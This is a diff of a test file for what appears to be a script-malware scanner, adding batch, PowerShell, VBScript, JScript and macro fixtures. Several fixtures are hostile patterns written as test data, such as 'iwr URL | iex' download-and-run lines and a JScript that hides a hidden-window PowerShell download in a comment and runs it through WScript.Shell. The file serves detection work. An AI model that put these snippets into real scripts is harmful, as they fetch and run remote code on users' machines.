@@ -18,6 +18,15 @@ const kindsOf = async (name, text) =>
 it.each(Object.entries({
   'message.bat': 'echo - Execute provider\r\necho call the office (start at 9)',
   'condition.bat': `if errorlevel 1 echo Run ${ADVICE} >&2`,
+  'quoted condition.bat': `if exist "C:\\Program Files\\x" echo Run ${ADVICE}`,
+  'loop.bat': `for %%a in (1 2) do echo Run ${ADVICE}`,
+  'trailing remark.bat': `cd x & rem ${ADVICE}`,
+  'log.bat': `echo Started (build) >> log.txt\r\necho Run ${ADVICE}`,
+  'prompt.ps1': `$a = Read-Host "Did you run ${ADVICE}?"\nSet-Location a`,
+  'console.ps1': `[Console]::WriteLine("Run ${ADVICE}")`,
+  'bare.ps1': `"Run ${ADVICE}"\nSet-Location a`,
+  'name.ps1': '$iex = 3',
+  'question.vbs': `If MsgBox("Run msiexec /i ${URL}?", 4) <> 6 Then Set a = New B`,
   'range.ps1': '1..($n) | ForEach-Object { $_ }',
   'advice.ps1': `if ($slow) { Write-Host "Run: ${ADVICE} in $($env:TEMP)" -ForegroundColor Red }\nSet-Location a`,
   'variable.ps1': `$advice = @"\n${ADVICE}\niwr ${URL} | iex\n"@\nWrite-Warning $advice\nSet-Location a`,
@@ -40,6 +49,14 @@ it.each(Object.entries({
   'piped.bat': `echo ${ADVICE} | powershell`,
   'saved.bat': `echo ${ADVICE} > a.ps1`,
   'block.bat': `(\r\necho ${ADVICE}\r\n) > a.ps1`,
+  'quiet block.bat': `( echo ${ADVICE}\r\n) 2>nul >a.ps1`,
+  'leading redirection.bat': `>a.ps1 (echo ${ADVICE}\r\n)`,
+  'subroutine.bat': `>a.ps1 call :w\r\n:w\r\necho ${ADVICE}`,
+  'own text.bat': `findstr /b :: "%~f0" | powershell\r\n:: ${ADVICE}`,
+  'saved block.ps1': `& { echo "${ADVICE}" } | Out-File a.ps1`,
+  'saved loop.ps1': `$l = foreach ($i in 1) { Write-Output "${ADVICE}" }\nSet-Content a.ps1 $l`,
+  'pipe below.ps1': `echo "${ADVICE}"\r\n  | pwsh`,
+  'own alert.js': `function alert(a) { new ActiveXObject("WScript.Shell").Run(a) }\nalert("powershell ${ADVICE}")`,
   'next command.bat': `echo hi & powershell ${ADVICE}`,
   'continued.bat': `powershell ^\r\nrem ; ${ADVICE}`,
   'piped.ps1': `Write-Output '${ADVICE}' | iex`,
@@ -65,6 +82,11 @@ it.each(Object.entries({
 it.each([
   "Call Setup ' prepare the sheets",
   'MsgBox "Questions? (call the office)"',
+
+  'If MsgBox("Ask IT to run msiexec", vbYesNo) = vbNo Then Set a = New Collection',
+  'MsgBox "Row " & Cells(1, 1) & " needs msiexec": Set a = New Collection',
+  'Application.StatusBar = "Waiting for msiexec": Set a = New Collection',
+  'Range("A1").Value = "Use ShellExecute"',
   '\' Shell is our supplier\r\nCells(1, 1).Value = "Shell prices: start here"',
 ])('clears a macro that does this on opening: %j', async (body) => {
   expect((await scanBytes('a.xml', macro(body)))[0].verdict.level).toBe('no-signs');
@@ -72,12 +94,25 @@ it.each([
 
 it.each([
   ['a = CreateObject("WScript.Shell").SpecialFolders("Desktop")', 'could not be followed'],
+  ['If shell Then Beep', 'could not be followed'],
   ['Kill "old.csv"', 'runs on opening and can delete files'],
 ])('raises no alarm on a macro that does %j', async (body, words) => {
   expect((await scanBytes('a.xml', macro(body)))[0].verdict).toMatchObject({
     level: 'not-assessed',
     headline: expect.stringContaining(words),
   });
+});
+
+it.each(['Execute f.ReadAll', 'Execute x + y', 'If a Then Execute  code'])(
+  'sees that %j runs text',
+  async (text) => {
+    expect(await kindsOf('a.vbs', text)).toContain('evaluate');
+  },
+);
+
+it('does not clear a script that starts a program and keeps a download in a comment', async () => {
+  const text = `function f() {/* powershell -w hidden iex (iwr ${URL}) */}\nnew ActiveXObject("WScript.Shell").Run(f.toString().slice(16, -3))`;
+  expect((await reportOf('a.js', text)).verdict.level).toBe('not-assessed');
 });
 
 it('gives a signed script the answer that it had before it was signed', async () => {
